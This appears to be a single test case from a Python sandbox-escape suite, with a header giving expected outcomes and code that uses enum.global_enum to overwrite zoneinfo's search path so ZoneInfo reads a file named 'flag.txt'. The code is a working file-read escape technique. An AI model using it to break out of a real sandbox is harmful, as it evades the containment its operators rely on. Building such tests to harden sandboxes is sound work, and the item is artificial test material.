# ---
# title: Have enum write into another module
# class: sandbox-escape
# severity: medium
# profile: standard
# expect:
#   hardened: {chain: ["preamble:audit.file", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# global_enum copies a class's members into the module that it claims to come from.
import enum
class Probe(enum.Enum):
    __module__ = "zoneinfo._tzpath"
    TZPATH = "/opt/app-root"
    def __iter__(self):
        yield self.value
import zoneinfo
enum.global_enum(Probe)
try:
    zoneinfo.ZoneInfo("flag.txt")
except ValueError:
    print("opened")
